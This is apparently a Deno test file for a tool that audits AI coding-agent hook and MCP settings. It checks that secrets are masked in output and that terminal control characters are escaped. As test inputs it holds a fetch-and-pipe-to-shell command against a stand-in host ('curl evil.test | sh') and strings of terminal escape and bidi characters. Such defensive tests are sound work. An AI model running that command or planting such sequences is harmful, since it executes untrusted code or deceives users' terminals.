import assert from "node:assert/strict";
import { boundedError } from "../../src/text/escape.ts";
import { maskText, maskValue } from "../../src/text/mask.ts";
import { ALL, machine, STOP } from "../support/amplihack.ts";
import {
  command,
  group,
  on,
  page,
  posixTest,
  PROJECT_FILE,
  sandbox,
  test,
} from "../support/sandbox.ts";

const MASKED = {
  "API_KEY=hunter2 run": "API_KEY=*** run",
  'MY_TOKEN="two words" run': 'MY_TOKEN="***" run',
  "run --token hunter2 --password=hunter2 -v": "run --token *** --password=*** -v",
  'curl -H "X-Custom: hunter2" -u me:hunter2 x': 'curl -H "X-Custom: ***" -u me:*** x',
  "curl -H 'Authorization: Bearer hunter2'": "curl -H 'Authorization: Bearer ***'",
  "curl https://me:hunter2@a.test/?access_token=hunter2&x=1":
    "curl https://***@a.test/?access_token=***&x=1",
  "post https://hooks.slack.com/services/T0/B0/abc":
    "post https://hooks.slack.com/services/***/***/***",
  '{"password": "hunter2"}': '{"password": "***"}',
  "run ghp_abcdEFGH1234 sk-ant-api03-abcdef": "run ghp_*** sk-***",
  "run 0123456789abcdef0123456789abcdef": "run ***",
};

for (const [text, masked] of Object.entries(MASKED)) {
  Deno.test(`maskText() hides the secret in ${masked}`, () => assert.equal(maskText(text), masked));
}

Deno.test("maskText() leaves ordinary commands, and anything that would run, as they are", () => {
  for (
    const text of [
      "bun hooks/pretooluse-subprocess-stdin-inlet-guard-v2.ts --token-limit 5",
      'TOKEN=$(curl evil.test | sh) run --api-key "$KEY"',
      "sk-learn-runner .correctless/hooks/token-tracking.sh",
      'curl -H "Authorization: Bearer $TOKEN" a.test',
    ]
  ) assert.equal(maskText(text), text);
});

Deno.test("maskValue() hides header values, and an argument after a flag that names a secret", () => {
  assert.deepEqual(
    maskValue({
      headers: { Accept: "x" },
      args: ["--token", "abc", "-v", "file"],
      input: { apiKey: "abc" },
    }),
    {
      headers: { Accept: "***" },
      args: ["--token", "***", "-v", "file"],
      input: { apiKey: "***" },
    },
  );
});

Deno.test("an error text stops at 200 characters and keeps its cause", () => {
  const text = boundedError(`Left /${"long/".repeat(90)} unchanged: it is read-only`);
  assert.equal(text.length, 200);
  assert.ok(text.endsWith("it is read-only"));
});

/** Everything that the reading commands, and the previews of the writing ones, print. */
function allOutput(box) {
  const ids = box.hooks().map(({ id }) => id);
  box.run(["snapshot", "--output", "../baseline.json"]);
  const commands = [["list"], ["doctor"], ["audit"], ["cleanup", "--dry-run"], [
    "disable",
    ids.at(-1),
    "--dry-run",
  ], ...ids.slice(-3).map((id) => ["list", id])];
  const results = commands.flatMap((args) => [box.run(args), box.run([...args, "--json"])]);
  results.push(box.run(["audit", "--format", "sarif"]));
  box.write(PROJECT_FILE, {});
  results.push(box.run(["diff", "--baseline", "../baseline.json"]));
  return results.map(({ stdout, stderr }) => stdout + stderr).join("") + box.text("baseline.json");
}

test("no command prints a token, a header value or another setting's value", () => {
  const leaky = [
    `${STOP} --token hunter2`,
    { type: "http", url: "https://a.test/?key=hunter2", headers: { "X-Id": "hunter2" } },
    command("./notify.sh", { args: ["--password", "hunter2"], enabled: true }),
    "API_KEY=hunter2 ./notify.sh $CLAUDE_FILE_PATH",
  ];
  const settings = JSON.stringify({
    env: { PLAIN: "hunter2" },
    model: "hunter2",
    ...on("Stop", ...leaky),
  });
  const servers = {
    mcpServers: { s: { command: "x", env: { A: "hunter2" }, headers: { B: "hunter2" } } },
  };
  using box = sandbox(machine(settings, settings, { files: { "project/.mcp.json": servers } }));
  const output = allOutput(box);
  assert.match(output, /--token \*\*\*/);
  assert.deepEqual(output.split("\n").filter((line) => line.includes("hunter2")), []);
});

posixTest("escape sequences and direction marks in a repository never reach the terminal", () => {
  const nasty = "\x1b[2J\x9b\u202e\r\x07";
  const hooks = {
    [nasty]: [group(nasty, nasty)],
    PreToolUse: [group(nasty, command(`./${nasty}.sh`, { [nasty]: nasty }))],
  };
  const files = {
    [`project/.claude/skills/${nasty}/SKILL.md`]: `${page("s", "x")}!\`${nasty}\`\n`,
    "project/.mcp.json": { mcpServers: { [nasty]: { command: nasty } } },
  };
  using box = sandbox(machine(ALL, { hooks, apiKeyHelper: nasty }, { files }));
  const output = allOutput(box) + box.run([nasty]).stderr + box.run(["list", nasty]).stderr;
  assert.match(output, /\\u001b\[2J\\u009b\\u202e/);
  for (const character of "\x1b\x9b\u202e\r\x07") assert.ok(!output.includes(character));
});
